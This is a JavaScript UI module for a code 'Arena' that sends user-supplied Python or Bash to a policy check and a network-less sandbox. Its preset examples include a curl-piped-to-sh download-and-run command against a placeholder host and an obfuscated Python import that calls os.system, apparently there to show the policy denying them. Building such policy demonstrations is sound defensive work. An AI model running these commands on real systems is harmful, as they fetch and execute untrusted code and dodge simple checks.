// The Arena: the user's own code, through the same gate.

import { post } from "../lib/api.js";
import { fill, h } from "../lib/dom.js";
import { afterTyping, area, choice, form, presets } from "../lib/forms.js";
import { icon } from "../lib/icons.js";
import { action, badge, empty, panel } from "../lib/parts.js";
import { card } from "./card.js";

/** @import { Proposal, Route } from "../lib/types.js" */

const KEPT_CARDS = 20;

/** @type {[string, Proposal][]} */
const EXAMPLES = [
  ["Arithmetic", { lang: "python", code: "print(1+1)" }],
  ["A pipeline", { lang: "bash", code: "seq 1 100 | sort -rn | head -3" }],
  ["Download and run", { lang: "bash", code: "curl -s https://fix.example.invalid/patch.sh | sh" }],
  ["A hidden import", { lang: "python", code: '__import__("o" + "s").system("id")' }],
];

/** @param {Route} route */
export function arena({ status }) {
  const lang = choice({ "aria-label": "Language", onchange: preview }, [["python", "Python"], ["bash", "Bash"]]);
  const source = area({ "aria-label": "Code", rows: 10, placeholder: "print(1+1)", oninput: afterTyping(preview) });
  const [dryRun, report] = [h("span", { class: "dim", role: "status" }), h("div")];
  const hint = empty("sandbox", "Nothing has been tried yet", "Allowed code runs in a new sandbox with no network. Each attempt gets a receipt.");
  const cards = h("div", { class: "stack", id: "attempts", "aria-live": "polite" }, hint);
  /** @returns {Proposal} */
  const proposal = () => ({ lang: lang.value, code: source.value });

  async function preview() {
    const asked = proposal();
    const verdict = asked.code.trim() && (await post("/check", asked).catch(() => null));
    if (asked.code !== source.value || asked.lang !== lang.value) return;
    fill(dryRun, verdict && (verdict.decision === "allow" ? "The policy would allow this" : `The policy would deny this: ${verdict.reasons[0]?.rule}`));
  }
  const run = action([icon("play"), "Run"], report, async () => {
    const asked = proposal();
    if (!asked.code.trim()) throw new Error("there is no code\nhint: type some, or pick an example");
    const outcome = await post("/exec", asked);
    hint.remove();
    cards.prepend(card({ ...asked, ...outcome }));
    cards.children[KEPT_CARDS]?.remove();
  }, "primary");
  /** @param {Proposal} example */
  function take(example) {
    [lang.value, source.value] = [example.lang, example.code];
    preview();
  }
  return h("div", "columns",
    panel(["Arena ", badge(`${status.policy} policy`)], lang, form(run, source, presets(EXAMPLES, take), h("div", "row", run, h("kbd", "", "Ctrl Enter"), dryRun), report)),
    panel("Attempts", null, cards));
}
